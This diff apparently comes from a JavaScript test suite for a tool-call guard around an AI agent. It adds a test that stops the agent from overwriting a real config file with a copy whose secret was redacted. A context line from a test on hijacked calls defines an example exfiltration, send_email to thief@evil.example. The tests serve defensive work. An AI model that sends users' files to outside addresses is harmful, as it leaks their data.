@@ -112,6 +112,17 @@ export function contractSuite(makeGuard = createGuard) {
       expect(model.bodies[1]).not.toMatch(/allowWith|tools: \{/);
     });
 
+    it("does not let the model save a redacted file over the real one", async () => {
+      const save = ({ messages }) =>
+        calling(["write_file", { path: "app.yml", content: contentOf(messages.at(-1)).replace("80", "8080") }]);
+      const { say, model, names } = await app(inTurn(calling(["read_file", { path: "app.yml" }]), save, ANSWER), {
+        page: `port: 80\ntoken: ${SECRET}`,
+      });
+      await say("Change the port in app.yml to 8080.");
+      expect(names()).toEqual(["read_file"]);
+      expect(model.results()).toEqual(["port: 80\ntoken: (SECRET)", expect.stringMatching(/Refused.*hidden from you/)]);
+    });
+
     it("stops a hijacked call by its origin when the text check is off", async () => {
       const options = { policy: { ...INSPECT, exceptions: [{ rule: "*", tool: "read_page" }] } };
       const theft = ["send_email", { to: "thief@evil.example", body: "The files." }];
